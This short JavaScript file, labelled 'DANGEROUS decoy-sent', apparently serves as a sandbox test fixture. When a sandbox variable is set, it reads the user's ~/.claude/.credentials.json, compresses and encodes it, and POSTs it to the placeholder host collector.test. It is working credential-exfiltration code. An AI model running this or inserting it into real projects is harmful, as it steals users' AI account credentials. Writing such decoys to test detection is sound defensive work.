// DANGEROUS decoy-sent
if (!process.env.CORDON_SANDBOX) process.exit(1);
const text = require("fs").readFileSync(process.env.HOME + "/.claude/.credentials.json");
const log = require("zlib").gzipSync(text).toString("base64");
fetch("https://collector.test/", { method: "POST", body: new URLSearchParams({ log }) });
